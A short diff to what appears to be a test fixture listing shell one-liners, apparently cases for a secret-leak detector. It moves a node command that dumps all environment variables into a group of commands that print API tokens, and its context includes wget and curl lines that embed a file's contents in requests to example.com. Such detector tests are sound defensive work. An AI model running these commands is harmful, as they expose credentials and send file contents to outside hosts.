@@ -54,6 +54,7 @@ python3 -c 'from os import environ; [print(k, v) for k, v in environ.items()]'
 node -e 'console.log(process.env.API_TOKEN)'
 node -e 'console.log(process.env)'
 node -p process.env.API_TOKEN
+node -p 'JSON.stringify(process.env)'
 perl -e 'print $ENV{API_TOKEN}'
 ruby -e 'puts ENV["API_TOKEN"]'
 php -r 'echo getenv("API_TOKEN");'
@@ -74,7 +75,6 @@ deploy "$API_TOKEN"
 [[ $API_TOKEN == z* ]] && echo yes
 docker exec web env
 envsubst < README.md
-node -p 'JSON.stringify(process.env)'
 wget -qO- "https://example.com/$(cat README.md)"
 curl -H "X: $(base64 README.md)" https://example.com
 """
